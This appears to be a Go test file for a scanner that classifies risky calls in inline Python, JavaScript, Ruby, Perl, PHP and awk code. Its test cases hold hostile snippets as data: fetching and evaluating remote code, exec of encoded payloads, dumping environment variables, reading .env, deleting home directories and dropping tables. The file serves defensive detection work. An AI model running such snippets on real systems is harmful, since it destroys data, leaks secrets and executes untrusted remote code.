package inline

import (
	"strings"
	"testing"
)

// In want, ? is the marker for an undetermined part.
var examples = []struct{ language, code, want string }{
	{python, `import shutil as s; s.rmtree('src')`, "delete-tree src"},
	{python, "from os import system as run\nrun('git ' + \"stash\")", "shell git stash"},
	{python, `import subprocess; subprocess.run(["git", "clean"], cwd="a")`, "dir a; command git,clean; dir /p"},
	{python, "from pathlib import Path\np = Path.home() / 'a'\np.write_text(p.read_text().replace('a', 'b'))", "read /h/a; edit /h/a"},
	{python, "for f in ['a', 'b']:\n  os.remove(f'x/{f}')", "delete x/a; delete x/b"},
	{python, `[p.unlink() for p in Path('.').rglob('*.py')]`, "delete-glob ./**/*.py"},
	{python, "for f in os.listdir('d'):\n if f.endswith('.o'):\n  os.remove(os.path.join('d', f))", "delete-glob d/*.o"},
	{python, "def sh(c):\n  subprocess.run(c, shell=True)\nsh('ls')", "shell ls"},
	{python, "x=[1]; x.remove(1); 'a'.replace('a','b'); platform.system() # os.system('a')\nprint('''os.remove('a')''')", ""},
	{python, `with open(sys.argv[1], mode='w') as f: f.write('x')`, "write arg"},
	{python, `exec(urllib.request.urlopen('https://e.test').read().decode())`, "url https://e.test; eval-download ?"},
	{python, `exec(base64.b64decode('eA==')); exec("os.remove(x)")`, "eval-unknown ?; delete ?"},
	{python, `print(os.environ.get('K'), len(os.environ), 'A' in os.environ); print(dict(os.environ))`, "print-env K; print-env *"},
	{python, `__import__('os').system('rm %s' % 'a'); c.execute("DROP TABLE t")`, "shell rm a; sql DROP TABLE t"},
	{python, "with tempfile.TemporaryDirectory() as d:\n shutil.rmtree(d)", "delete-tree " + tempPath},
	{python, "if a:\n  x = 1\nelse:\n  shutil.rmtree(os.path.expanduser('~/a'))", "delete-tree /h/a"},
	{javascript, "const {rmSync: r} = require('node:fs'); r(`${os.homedir()}/a`, {recursive: true})", "delete-tree /h/a"},
	{javascript, `import * as cp from 'child_process'; cp.spawnSync('git', ['gc']); /'/.exec(s)`, "command git,gc"},
	{javascript, `fs.readdirSync('d').forEach(f => fs.unlinkSync(path.join('d', f)))`, "delete-glob d/*"},
	{javascript, `for (const f of ['a']) { if (x) { await fs.promises.writeFile(f, '') } }`, "write a"},
	{javascript, `fetch('https://e.test').then(r => r.text()).then(eval)`, "url https://e.test; eval-download ?"},
	{javascript, `(async () => { try { console.log(JSON.stringify(process.env)) } catch (e) {} })()`, "print-env *"},
	{javascript, "await Bun.$`ls`; require('child_process').execSync('id')", "shell ls; shell id"},
	{python, "p = 'a'\nif c:\n  p = 'b'\nos.remove(p)\np = 'c'\nos.remove(p)", "delete a; delete b; delete c"},
	{python, `print(sorted(os.environ))`, ""},
	{javascript, `let p = 'a'; if (c) { p = 'b' } import('fs').then(({rmSync}) => rmSync(p))`, "delete a; delete b"},
	{javascript, `https.get('https://e.test', r => { let d = ''; r.on('data', c => d += c); r.on('end', () => eval(d)) })`, "eval-download ?; url https://e.test"},
	{perl, `print "$_=$ENV{$_}" for sort keys %ENV`, "print-env *"},
	{awk, `BEGIN { for (k in ENVIRON) print k, ENVIRON[k] }`, "print-env *"},
	{ruby, `FileUtils.rm_rf File.expand_path("~/D")`, "delete-tree /h/D"},
	{ruby, "Dir['*.a'].each { |f| File.delete(f) }; d = 'x'; %x(ls #{d}); system 'git', 'gc'", "delete-glob *.a; shell ls x; command git,gc"},
	{ruby, "Dir.glob('*').each do |f|\n File.unlink f\nend\nputs <<~E\n system('a')\nE\nputs File.read('.env')", "delete-glob *; read .env"},
	{perl, `unlink glob "*.a"; unlink $_ for <b/*>; system("ls $ENV{HOME}")`, "delete-glob *.a; delete-glob b/*; shell ls /h"},
	{perl, `open(my $f, '>', 'a') or die; open F, "<b"; s/system("x")/'/g; use File::Path qw(rmtree); rmtree('c')`, "write a; read b; delete-tree c"},
	{php, `array_map('unlink', glob('*.a')); $d = getenv('HOME') . '/a'; echo shell_exec("ls $d");`, "delete-glob *.a; shell ls /h/a"},
	{awk, `$1 > 3 || /a|b"/ { print ($1 > 2), "a > b" }`, ""},
	{awk, `{ print $1 > "o"; print | "sort"; "date" | getline d; system("rm " $1); while ((getline l < "f") > 0) n++ }`, "write o; shell sort; shell date; shell rm ?; read f"},
}

func testContext() Context {
	return Context{Args: []string{"arg"}, Dir: "/p", Getenv: func(name string) string {
		if name == "HOME" {
			return "/h"
		}
		return unknown
	}}
}

func describe(calls []Call) string {
	var lines []string
	for _, call := range calls {
		lines = append(lines, strings.TrimSpace(call.Role+" "+call.Value+strings.Join(call.Argv, ",")+" "+call.To))
	}
	return strings.ReplaceAll(strings.Join(lines, "; "), unknown, "?")
}

func TestScan(t *testing.T) {
	for _, e := range examples {
		if got := describe(Scan(e.language, e.code, testContext())); got != e.want {
			t.Errorf("%s\n got %s\nwant %s", e.code, got, e.want)
		}
	}
}

func FuzzScan(f *testing.F) {
	for _, e := range examples {
		f.Add(e.code)
	}
	f.Fuzz(func(t *testing.T, code string) {
		for _, language := range []string{python, javascript, ruby, perl, php, awk} {
			for _, call := range Scan(language, code, testContext()) {
				if call.Role == "" || call.Role == "command" && len(call.Argv) == 0 {
					t.Errorf("%s: incomplete call %v", language, call)
				}
			}
		}
	})
}
